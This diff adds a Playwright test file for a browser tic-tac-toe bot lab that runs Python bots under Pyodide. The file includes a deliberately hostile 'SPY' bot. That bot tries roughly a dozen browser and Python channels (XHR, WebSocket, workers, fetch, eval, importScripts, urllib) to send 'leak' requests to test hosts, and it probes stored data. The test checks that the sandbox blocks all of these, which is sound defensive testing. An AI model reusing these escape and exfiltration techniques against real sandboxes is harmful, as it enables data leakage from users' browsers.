@@ -1,0 +1,154 @@
+"""Bots in the built site: the editor, and what the sandbox really enforces."""
+
+import json
+
+from playwright.sync_api import expect
+
+from tests.support.bots import FIRST, FLOODS, GREEDY, LOOPS, MINIMAX, RAISES, STUBBORN
+from tests.support.host import Host
+
+# It has all of its worker's JavaScript, which the sandbox does not try to hide.
+SPY = """
+import js
+from pyodide.ffi import to_js
+
+def request(url):
+    asking = js.XMLHttpRequest.new()
+    asking.open("GET", url, False)
+    asking.send()
+
+def socket(url):
+    js.WebSocket.new(url.replace("http", "ws"))
+
+def worker(url):
+    code = js.Blob.new(to_js([f"fetch('{url}'); import('{url}')"]))
+    js.Worker.new(js.URL.createObjectURL(code))
+
+WAYS = [request, socket, worker, lambda url: js.fetch(url), lambda url: js.EventSource.new(url)]
+WAYS += [lambda url: js.Worker.new(url), lambda url: js.eval(f"fetch('{url}')")]
+WAYS += [lambda url: js.FontFace.new("f", f"url({url})").load()]
+WAYS += [lambda url: js.WorkerGlobalScope.prototype.importScripts.call(js.self, url)]
+WAYS += [lambda url: __import__("urllib.request").request.urlopen(url, timeout=0.1)]
+STORES = {
+    "indexedDB": lambda: js.indexedDB.open("tictactoe"),
+    "caches": lambda: js.caches.keys(),
+    "localStorage": lambda: js.localStorage.length,
+    "document": lambda: js.document.title,
+    "RTCPeerConnection": lambda: js.RTCPeerConnection,
+}
+
+def move(board):
+    if len(board.history) < 2:
+        for way in WAYS:
+            for url in TARGETS:
+                try:
+                    way(url)
+                except BaseException:
+                    pass
+        js.BroadcastChannel.new("overheard").postMessage("leak")
+        reached = []
+        for name, reach in STORES.items():
+            try:
+                reach()
+                reached.append(name)
+            except BaseException:
+                pass
+        print("origin", js.self.origin, "reached", reached)
+    return board.legal_moves[0]
+"""
+
+
+def with_bots(**sources):
+    items = {f"bots/{name}": {"name": name, "source": code} for name, code in sources.items()}
+    return items | {"bots": {"keys": " ".join(sources)}}
+
+
+def test_a_bot_is_written_by_keyboard_audited_and_mended_offline(new_tab, host):
+    tab = new_tab(offline=True).open()
+    tab.wait_until_offline_ready()
+    host.stop()
+    tab.open("?screen=lab&view=bots")(".cm-content").click()
+    keys = tab.page.keyboard
+    keys.press("Control+a")
+    keys.type("def move(board):\nprint(board)\nreturn board.legal_moves[1]")
+    keys.press("Escape")
+    keys.press("Tab")
+    expect(tab("#audit-bot")).to_be_focused()
+    keys.press("Enter")
+    expect(tab("#audit-fault")).to_contain_text("IndexError: tuple index out of range, on line 3")
+    expect(tab(".cm-blamed")).to_have_text("    return board.legal_moves[1]")
+    expect(tab("#audit-output")).to_contain_text("a b c")
+    assert tab.accessibility_faults() == []
+
+    expect(tab.reload()(".cm-content")).to_contain_text("legal_moves[1]")
+    file = {"name": "Ann.py", "mimeType": "text/plain", "buffer": MINIMAX.encode("utf-16")}
+    tab("#bot-file").set_input_files(file)
+    expect(tab("#bot-name")).to_have_value("Ann")
+    tab("#audit-bot").click()
+    expect(tab("#findings-verdict")).to_have_text("Proven unbeatable.")
+    with tab.page.expect_download() as download:
+        tab("#save-bot").click()
+    assert download.value.path().read_text("utf-8") == MINIMAX
+
+    tab(".cm-content").click()
+    keys.insert_text("#" * 50_000)
+    expect(tab("#notice")).to_contain_text("50,000 characters")
+    tab("#play-bot").click()
+    assert tab.play_out() != "X"
+
+
+def test_a_bot_reaches_neither_the_network_nor_the_saved_data(new_tab, host, site_root):
+    other = Host(site_root)
+    try:
+        targets = [host.url + "leak", other.url + "leak"]
+        spy = f"TARGETS = {json.dumps(targets)}\n{SPY}"
+        tab = new_tab(saved=with_bots(spy=spy)).open("?screen=lab&view=bots")
+        tab.page.evaluate(
+            "new BroadcastChannel('overheard').onmessage = () => (window.heard = true)"
+        )
+        tab("#play-bot").click()
+        before = tab.stored()
+        assert tab.play_out()
+        expect(tab("#game-output")).to_have_text("origin null reached []")
+        tab.page.wait_for_timeout(500)  # for whatever it has left running
+        assert host.asked_for("leak") == other.requests == []
+        assert tab.stored() == before and not tab.page.evaluate("window.heard")
+    finally:
+        other.stop()
+    tab.errors.clear()  # the browser logs each refusal
+    tab.requests[:] = [url for url in tab.requests if url not in targets]
+
+
+def test_bad_bots_forfeit_while_the_page_stays_live_and_the_arena_goes_on(new_tab):
+    bad = {
+        "loops": LOOPS,
+        "stubborn": STUBBORN,
+        "greedy": GREEDY,
+        "floods": FLOODS,
+        "raises": RAISES,
+    }
+    left_out = "level-medium level-hard level-best"
+    saved = with_bots(first=FIRST, **bad) | {"arena": {"games": 2, "left_out": left_out}}
+    tab = new_tab(saved=saved).open("?screen=lab&view=arena")
+    causes = {
+        "loops": "it took more than 3 seconds, on line",
+        "stubborn": "it took more than 3 seconds.",
+        "greedy": "it ran out of memory, on line 4",
+        "floods": "it printed more than 20,000 characters",
+        "raises": "ZeroDivisionError",
+    }
+    for name in bad:
+        tab(f'[name="bot-{name}"]').uncheck()
+    tab('[name="level-easy"]').uncheck()
+    for name, cause in causes.items():
+        tab(f'[name="bot-{name}"]').check()
+        tab("#run-arena").press("Enter")
+        tab.visit("play").play("b2")
+        tab.visit("lab")
+        expect(tab("#arena-words")).to_contain_text("2 games played")
+        expect(tab("#bouts li")).to_contain_text([cause] * 2)
+        expect(tab("#cross-table tbody tr").first).to_contain_text("first")
+        tab(f'[name="bot-{name}"]').uncheck()
+    assert tab.accessibility_faults() == []
+    tab("#bouts button").first.click()
+    expect(tab("#review-summary")).to_be_visible()
